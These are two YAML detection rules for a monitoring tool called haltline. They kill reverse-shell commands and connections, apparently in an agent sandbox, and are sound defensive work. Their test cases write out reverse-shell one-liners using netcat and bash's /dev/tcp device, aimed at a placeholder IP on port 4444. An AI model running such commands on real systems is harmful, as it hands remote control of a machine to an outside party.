title: Reverse shell command
id: cbf4dd2f-b967-426a-bc89-0a056c58cb42
name: remote-shell-command
level: critical
tags: [attack.execution, attack.t1059.004, attack.t1095]
logsource: {product: haltline, category: command_effect}
detection:
  shell: {remote_shell: true, destination_class: [listed, unlisted], allowed: false}
  condition: shell
haltline:
  action: kill
  reason: "`{step}` hands a shell to {destination}"
  triage: Treat all that the sandbox could reach as exposed, and find the prompt or file that led to the command.
  tests:
    - {name: netcat runs it, fires: true, event: {command: nc -e /bin/sh 203.0.113.9 4444}}
    - {name: through bash's device, fires: true, event: {command: "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"}}
    - {name: a port check, fires: false, event: {command: "timeout 1 bash -c 'echo > /dev/tcp/db.example.net/5432'"}}
---
title: Reverse shell connection
id: b5c640e3-4755-42cb-bc7c-4ab85f0ba481
name: remote-shell-connection
description: For a command whose text did not determine the address.
level: critical
tags: [attack.execution, attack.t1059.004, attack.t1095]
logsource: {product: haltline, category: network_connection}
detection:
  shell: {remote_shell: true, destination_class: [listed, unlisted], allowed: false}
  blocked: {outcome: blocked}
  condition: shell and not blocked
haltline:
  action: kill
  reason: "{actor} connected a shell to {destination}"
  triage: Treat all that the sandbox could reach as exposed, and find the prompt or file that led to the command.
  tests:
    - name: the address was in a variable
      fires: true
      events: [{command: nc -e /bin/sh $PEER 4444, pid: 10}, {ip: 203.0.113.9, port: 4444, pid: 10}]
    - name: blocked
      fires: false
      events: [{command: nc -e /bin/sh $PEER 4444, pid: 10}, {ip: 203.0.113.9, port: 4444, pid: 10, outcome: blocked}]
